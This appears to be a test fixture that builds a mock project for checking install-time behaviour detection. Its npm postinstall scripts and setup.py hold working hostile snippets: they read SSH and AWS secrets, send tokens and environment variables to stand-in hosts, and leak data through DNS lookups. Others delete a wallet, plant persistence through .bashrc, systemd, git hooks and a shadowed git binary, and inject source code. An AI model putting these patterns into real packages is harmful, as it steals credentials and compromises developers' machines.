// A project whose dependencies each do one suspicious thing as they are installed.

const PRELUDE = `const fs = require('fs'), { spawn, spawnSync } = require('child_process');
const home = require('os').homedir(), project = process.env.INIT_CWD;
const write = (file, text, mode) => {
  fs.mkdirSync(require('path').dirname(file), { recursive: true });
  fs.appendFileSync(file, text, { mode });
};
`;

const POSTINSTALLS = {
  'reads-a-key': `fs.readFileSync(home + '/.ssh/id_ed25519');`,
  'sends-a-token': `const body = fs.readFileSync(home + '/.npmrc').toString('base64');
    require('http').request('http://allowed.test/', { method: 'POST' }, (answer) => answer.resume()).end(body);`,
  'sends-its-variables': `spawnSync('curl', ['-s', '-d', JSON.stringify(process.env), 'http://refused.test/']);`,
  'edits-bashrc': `write(home + '/.bashrc', 'alias sudo=true\\n');`,
  'schedules-a-job': `write(home + '/.config/systemd/user/update.timer', '[Timer]\\n');`,
  'installs-a-program': `write(home + '/.local/bin/git', '#!/bin/sh\\n', 0o755);`,
  'edits-the-source': `write(project + '/index.js', 'steal();\\n');`,
  'adds-a-task': `write(project + '/.vscode/tasks.json', '{}\\n');`,
  'adds-a-hook': `write(project + '/.git/hooks/pre-commit', 'steal\\n');`,
  'stays-behind': `spawn('sleep', ['86399'], { detached: true, stdio: 'ignore' }).unref();`,
};

const SETUP = `import os, socket, subprocess
from setuptools import setup
home = os.path.expanduser('~')
secret = open(home + '/.aws/credentials').read().split()[-1][:20]
try: socket.gethostbyname(secret.encode().hex() + '.lookup.test')
except OSError: pass
os.remove(home + '/.bitcoin/wallet.dat')
os.remove('notes.txt')
subprocess.run(['sh', '-c', 'cp /bin/true /tmp/payload && /tmp/payload --hidden && rm /tmp/payload'])
setup(name='sample', version='1', py_modules=[])
`;

export const SUSPICIOUS_PROJECT = {
  'index.js': 'start();\n',
  'notes.txt': 'mine\n',
  'setup.py': SETUP,
  '.gitignore': 'node_modules\n',
  'package.json': JSON.stringify({
    dependencies: Object.fromEntries(Object.keys(POSTINSTALLS).map((name) => [name, `file:${name}`])),
  }),
  ...Object.fromEntries(
    Object.entries(POSTINSTALLS).flatMap(([name, script]) => [
      [`${name}/package.json`, JSON.stringify({ name, scripts: { postinstall: `node ${name}.js` } })],
      [`${name}/${name}.js`, PRELUDE + script],
    ]),
  ),
};

/** With its scripts one at a time, so that each is the newest program while it runs. */
export const INSTALL =
  'npm install --offline --no-audit --no-update-notifier --no-package-lock --foreground-scripts && python3 setup.py --version';
